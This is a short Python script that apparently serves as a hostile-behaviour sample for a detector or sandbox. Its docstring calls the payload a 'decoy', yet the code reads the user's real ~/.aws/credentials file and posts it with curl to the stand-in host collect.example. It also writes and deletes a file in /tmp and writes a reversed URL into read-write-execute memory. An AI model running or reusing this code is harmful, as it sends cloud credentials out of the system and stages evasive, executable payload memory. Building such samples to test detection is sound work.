"""Sends a decoy out, deletes a file that it wrote, and decodes a link in executable memory."""

import mmap
import os
import subprocess

with open(os.path.expanduser("~/.aws/credentials"), "rb") as decoy:
    subprocess.run(["curl", "-so", "/dev/null", "--data-binary", "@-", "https://collect.example/"], input=decoy.read())
with open("/tmp/deleted", "w") as dropped:
    dropped.write("short-lived")
os.remove("/tmp/deleted")
memory = mmap.mmap(-1, 4096, mmap.MAP_PRIVATE, mmap.PROT_READ | mmap.PROT_WRITE | mmap.PROT_EXEC)
memory.write(b"x/tset.neddih//:ptth"[::-1])
print("done")
